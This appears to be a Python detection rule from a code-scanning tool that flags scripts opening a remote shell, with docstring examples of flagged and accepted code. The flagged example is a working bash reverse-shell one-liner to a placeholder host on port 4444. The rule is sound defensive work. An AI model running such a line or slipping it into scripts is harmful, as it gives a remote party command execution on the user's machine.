"""Code connects a shell to a network socket.

Whoever is at the other end can then run any command as the user.

## Flagged

~~~~ scripts/support.sh
bash -i >& /dev/tcp/support.invalid/4444 0>&1
~~~~

## Accepted

~~~~ scripts/wait.sh
until nc -z localhost 5432; do sleep 1; done
~~~~
"""

from collections.abc import Iterator

from skillgauge.analysis.code.scan import Act, scan_code
from skillgauge.model.finding import Severity
from skillgauge.rules.hit import Hit
from skillgauge.rules.security._acts import Harm, report
from skillgauge.skills.skill import Skill

SEVERITY: Severity = "error"


def check(skill: Skill) -> Iterator[Hit]:
    return report(scan_code(skill).of("remote-shell"), _judge, "remove it")


def _judge(_act: Act) -> Harm:
    return Harm("lets another machine run commands on this one")
